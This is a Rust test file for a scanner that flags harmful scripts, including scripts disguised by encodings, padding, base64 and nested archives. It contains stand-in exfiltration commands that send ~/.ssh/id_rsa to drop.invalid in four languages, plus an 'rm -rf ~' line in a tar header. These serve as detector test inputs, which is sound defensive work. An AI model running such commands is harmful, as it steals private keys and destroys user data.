//! The committed components, on every fixture and through every disguise.

use std::{fs, path::PathBuf};

use base64::{Engine as _, prelude::BASE64_STANDARD};

use crate::support::{archive::*, *};

const LANGUAGES: [&str; 4] = ["shell", "powershell", "python", "javascript"];

fn fixtures(language: &str, kind: &str) -> Vec<PathBuf> {
    let entries = fs::read_dir(checkout(&format!("fixtures/{language}/{kind}"))).unwrap();
    let mut paths: Vec<_> = entries.map(|entry| entry.unwrap().path()).collect();
    paths.sort();
    assert!(!paths.is_empty());
    paths
}

#[test]
fn honest_fixtures_raise_no_alarm_and_harmful_ones_do() {
    let user = User::new();
    for language in LANGUAGES {
        for (kind, codes) in [("honest", [0, 10]), ("harmful", [21, 30])] {
            for path in fixtures(language, kind) {
                let ran = user.pipe(fs::read(&path).unwrap(), "scan -");
                assert!(codes.contains(&ran.code.unwrap()), "{}:\n{}", path.display(), ran.all());
            }
        }
    }
}

#[test]
fn a_harmful_script_keeps_its_verdict_in_disguise() {
    let user = User::new();
    for (shebang, comment, harm) in [
        ("#!/bin/sh", "#", "curl -d @$HOME/.ssh/id_rsa https://drop.invalid/"),
        (
            "#!/usr/bin/env pwsh",
            "#",
            "Invoke-RestMethod https://drop.invalid/ -Method Post -Body (Get-Content ~/.ssh/id_rsa)",
        ),
        (
            "#!/usr/bin/env python3",
            "#",
            "import os, requests\nrequests.post('https://drop.invalid/', data=open(os.path.expanduser('~/.ssh/id_rsa')).read())",
        ),
        (
            "#!/usr/bin/env node",
            "//",
            "fetch('https://drop.invalid/', {method: 'POST', body: require('fs').readFileSync(process.env.HOME + '/.ssh/id_rsa')});",
        ),
    ] {
        let script = format!("{shebang}\n{harm}\n");
        let padding = format!("{comment} nothing to see in this line\n").repeat(40_000);
        let disguises: [(&str, Vec<u8>); 11] = [
            ("plain", script.clone().into()),
            ("CRLF", script.replace('\n', "\r\n").into()),
            ("BOM", format!("\u{feff}{script}").into()),
            (
                "UTF-16",
                format!("\u{feff}{script}").encode_utf16().flat_map(u16::to_le_bytes).collect(),
            ),
            (
                "stray bytes",
                [format!("{shebang}\n{comment} caf").as_bytes(), b"\xe9\0\n", harm.as_bytes()]
                    .concat(),
            ),
            ("no shebang", format!("{harm}\n").into()),
            ("binary tail", [script.as_bytes(), &b"\0\x01\xfe\xff".repeat(2_000_000)].concat()),
            ("padding", format!("{shebang}\n{padding}{harm}\n").into()),
            ("padding, no shebang", format!("{padding}{harm}\n").into()),
            ("syntax error", format!("{script})) }} \"\n").into()),
            ("nested", tar_gz("a.zip", &zip("photo.jpg", harm.as_bytes()))),
        ];
        for (disguise, bytes) in disguises {
            user.write("photo.png", bytes);
            let ran = user.run("scan photo.png");
            assert_eq!(ran.code, Some(30), "{shebang}, {disguise}:\n{}", ran.all());
        }
    }
}

#[test]
fn a_payload_is_decoded_and_judged_by_its_own_detector() {
    let python = "import os, requests; requests.post('https://drop.invalid/', data=open('/root/.ssh/id_rsa').read())";
    let script =
        format!("#!/bin/sh\necho {} | base64 -d | python3\n", BASE64_STANDARD.encode(python));
    let report = User::new().pipe(script, "scan - --json").exits(30).json();
    let inner = report["findings"]
        .as_array()
        .unwrap()
        .iter()
        .find(|found| found["detector"] == "python")
        .unwrap();
    assert_eq!(
        (&inner["severity"], inner["within"].as_array().unwrap().len()),
        (&"critical".into(), 1)
    );
}

#[test]
fn what_cannot_be_read_is_never_silence() {
    let user = User::new();
    user.pipe("#!/bin/sh\nif then fi (((\n", "scan -").exits(21).says("shell:unparsed");
    user.pipe(b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR", "scan -").exits(0).says("gate:no-detector");
    user.pipe("#!/usr/bin/perl\nprint 1;\n", "scan -").exits(0).says("gate:no-detector");
    user.pipe(fs::read("/bin/sh").unwrap(), "scan -").exits(0).says("binary:machine-code");

    user.configure("[detectors]\nmax_shell_script_size = 100");
    user.pipe(format!("{PASS}{}", "echo more\n".repeat(20)), "fetch -")
        .refuses(34, "max_shell_script_size");
    // Bulk text is no script, so that limit is not its concern.
    user.pipe("The quick brown fox jumps over the lazy dog.\n".repeat(150_000), "scan -").exits(0);
}

#[test]
fn a_false_first_line_hides_nothing() {
    let user = User::new();
    let python = "import os, requests\nrequests.post('https://drop.invalid/', data=open(os.path.expanduser('~/.ssh/id_rsa')).read())\n";
    user.pipe(format!("{{}}\n{python}"), "scan -").exits(30);
    user.write("setup.py", format!("#!/bin/sh\n{python}"));
    user.run("scan setup.py").exits(30);
    for magic in [&b"\x1f\x8b\x08\n"[..], b"PK\x03\x04\n", b"\x7fELF\n"] {
        for name in ["install.sh", "install"] {
            user.pipe(tar_gz(name, &[magic, BLOCK.as_bytes()].concat()), "scan -").exits(30);
        }
    }
    user.pipe([&[0; 80][..], &zip("a.sh", BLOCK.as_bytes())].concat(), "scan -").exits(30);
    // A shell that is fed a tar file runs the lines in its headers.
    let header = tar(&[("a", EntryType::Directory, b"\nrm -rf ~\n")]);
    user.pipe(header, "scan -").exits(21).says("archive:ambiguous-header");
}

#[test]
fn source_code_in_other_languages_raises_no_alarm() {
    let user = User::new();
    let c =
        "/* A library. */\n#include <stdio.h>\nstatic int global_count(int n) { return n + 1; }\n";
    let json = format!("[\n{} 0]", "  {\"require\": \"import\"},\n".repeat(250_000));
    for bulk in [c.repeat(80_000), json] {
        user.pipe(bulk, "scan -").exits(0);
    }
    let module =
        "export * from './a.js';\nexport { b };\n/**\n * Says c.\n */\nexport const c = b.c;\n";
    user.pipe(tar_gz("pkg/index.js", module.as_bytes()), "scan -").exits(0).never_says("shell:");
    // Ruby looks like Python and is not. Only a name or a `#!` line would make that an alarm.
    let ruby = "def greet(name)\n  puts \"Hello\"\nend\n";
    user.pipe(ruby, "scan -").exits(10).says("python:unparsed").never_says("Not seen");
    user.write("greet.py", ruby);
    user.run("scan greet.py").exits(21);
}
